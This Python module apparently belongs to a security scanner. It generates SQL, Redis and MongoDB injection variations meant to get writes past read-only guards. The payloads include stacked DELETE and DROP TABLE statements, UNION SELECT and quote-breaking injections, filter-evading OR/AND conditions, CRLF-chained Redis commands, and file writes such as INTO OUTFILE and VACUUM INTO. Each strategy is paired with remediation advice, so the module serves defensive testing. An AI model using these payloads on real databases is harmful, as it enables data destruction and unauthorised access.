"""The strategies that get a database's statement past a guard, or run from within a name."""

import json
import re
from collections.abc import Iterator
from typing import Any

from adlc.databases.sample import KEYS
from adlc.guess.arguments import is_command, is_statement, words_for
from adlc.model.oracle import AddsCondition, Computes, Guarded, Marker
from adlc.model.pointer import key_of, words
from adlc.strategies.injections import CREATE, MARKER
from adlc.strategies.strategy import Argument, Kind, Variation, strategy

_WORD = "adlcjoined"
# No trimming or escaping of this text gives the word. Only a database that runs it does.
_SUM = "replace('adlcqjoined', 'q', '')"
_PIPELINE = re.compile(r'\[\s*\{\s*"\$match"')
_TABLE = re.compile(r"(?i)\b(?:update|into|from|alter table)\s+[\"`]?(\w+)")


@strategy(
    Kind.GUARD,
    "Statements are judged by their first word, and this one writes too. Open the database "
    "read-only, and let it refuse.",
)
def writing_statement(argument: Argument) -> Iterator[Variation]:
    """For an argument that takes SQL and should only read."""
    if not (argument.role and is_statement(argument.value)) or argument.tool.writes:
        return
    file = f"'{{workspace}}/{MARKER}.out'"
    for path, statements in {
        "@pragma/user_version": ("PRAGMA user_version = 7", "PRAGMA main.user_version(7)"),
        f"{MARKER}.out": (
            f"VACUUM INTO {file}",
            f"ATTACH DATABASE {file} AS {MARKER}",
            f"COPY (SELECT 1) TO {file}",
            f"SELECT 1 INTO OUTFILE {file}",
            f"SELECT writefile({file}, 'sample')",
        ),
    }.items():
        for statement in statements:
            yield Variation(statement, (), (Guarded(path, is_statement=True),), CREATE)


@strategy(
    Kind.INJECTION,
    "A list of what is forbidden misses some way to write. Allow only what is known to read, or "
    "connect as a user that cannot write.",
    likely=3,
)
def hidden_write(argument: Argument) -> Iterator[Variation]:
    """For a query, a pipeline or a command that should only read. Each can only make a marker."""
    value = argument.value
    if argument.tool.writes:
        return
    if isinstance(value, list) and _is_pipeline(value):
        path, forms = MARKER, _writing_pipelines(value)
    elif not isinstance(value, str):
        return
    elif _PIPELINE.match(value):
        path, forms = MARKER, [*map(json.dumps, _writing_pipelines([]))]
        forms.append(forms[0].replace("$", "\\u0024"))
    elif is_command(argument.pointer) and value.startswith("GET "):
        path, forms = f"keys/{MARKER}", _writing_commands(value.split()[1])
    elif is_statement(value):
        # MySQL runs what is in such a comment.
        path, forms = MARKER, [CREATE, f"/*!CREATE TABLE {MARKER} AS*/ SELECT 1 AS id"]
    else:
        return
    # The first is the plain way. `sql_injection` has tried that of SQL.
    for form in (it for it in forms if it != CREATE):
        yield Variation(form, (), (Marker(path, True, True),), forms[0])


def _is_pipeline(value: list[Any]) -> bool:
    return bool(value) and all(isinstance(it, dict) and "$match" in it for it in value)


def _writing_pipelines(start: list[Any]) -> list[Any]:
    ends = ({"$out": MARKER}, {"$merge": {"into": MARKER}}, {"$merge": MARKER})
    return [[*start, end] for end in ends]


def _writing_commands(key: str) -> list[Any]:
    return [
        f"SET {MARKER} 1",
        f"GETSET {MARKER} 1",
        f"SORT {KEYS['list']} ALPHA STORE {MARKER}",
        f"set {MARKER} 1",
        f"COPY {key} {MARKER}",
        f"SUNIONSTORE {MARKER} {KEYS['set']}",
        f"BITFIELD {MARKER} SET u8 0 1",
        f"EVAL redis.call('INCR',KEYS[1]) 1 {MARKER}",
        f"GET {key}\r\nSET {MARKER} 1",
    ]


@strategy(
    Kind.GUARD,
    "Only the start of the text is checked, and all of it is run. Run one prepared statement, and "
    "let the database refuse the other kinds, by an authorizer or a role.",
)
def stacked_statement(argument: Argument) -> Iterator[Variation]:
    """For an argument that takes some kinds of statement that write: each other kind."""
    if not (argument.role and argument.works and is_statement(argument.value)):
        return
    allowed = argument.value.strip().rstrip("; ")
    verb, found = allowed.split()[0].upper(), _TABLE.search(allowed)
    if verb in ("SELECT", "WITH") and not argument.tool.writes:
        return  # `sql_injection` has these.
    table = found[1] if found else "items"
    others = [
        (f"DELETE FROM {table}", table, "deleted"),
        (f"UPDATE {table} SET name = '{MARKER}'", table, "modified"),
        (f"INSERT INTO {table} (id, name) VALUES (987654, '{MARKER}')", f"{table}/987654", ""),
        (CREATE, MARKER, ""),
    ]
    if verb != "DELETE":
        others.append((f"DROP TABLE {table}", table, "deleted"))
    for form in (f"{allowed}; \0", f"/* {verb} */ \0"):
        for plain, path, change in others:
            if not plain.startswith(verb):
                guarded = Guarded(path, is_statement=True, change=change)
                yield Variation(form.replace("\0", plain), (), (guarded,), plain)


@strategy(
    Kind.GUARD,
    "The value is pasted into a statement. Pass a value as a parameter, and take a name from a "
    "list, or quote it and double its quotes.",
)
def sql_in_name(argument: Argument) -> Iterator[Variation]:
    """An argument that is meant to be a part of a statement may rightly be run."""
    role, value = argument.role, argument.value
    if role is None or role.path or not argument.around.knows_sql or is_statement(value):
        return
    about = f"{key_of(argument.pointer)} {argument.node.get('description', '')[:200]}"
    if words_for("statement", about) and "name" not in words(about):
        return
    rows = [", ".join([_SUM] * width) for width in (1, 2, 3, 4)]
    for ending in (
        f", (SELECT {_SUM}) AS other",
        f'", (SELECT {_SUM}) AS "other',
        f"' || {_SUM} || '",
        *(f"{quote} SET name = {_SUM} --" for quote in ("", '"')),
        *(f"{quote} UNION SELECT {row} --" for quote in ("", "'") for row in rows),
    ):
        yield Variation(value + ending, (), (Computes(_WORD),))
    if argument.tool.writes:
        yield from _conditions(argument)


def _conditions(argument: Argument) -> Iterator[Variation]:
    """A statement that only selects what to change gives no word back.

    AND can never select more, and OR selects every row. A filter for " AND " misses these.
    """
    value, is_real = argument.value, argument.around.may_reach_real_data
    forms = [(f"{value}{quote}aNd{quote}73{quote}={quote}", "") for quote in ("'", '"', " ")]
    forms.append((f"{value}'aNd 73=" if is_real else f"{MARKER}'oR 73=", " -- "))
    for start, end in forms:
        yield Variation(f"{start}73{end}", (), (AddsCondition(),), f"{start}37{end}")
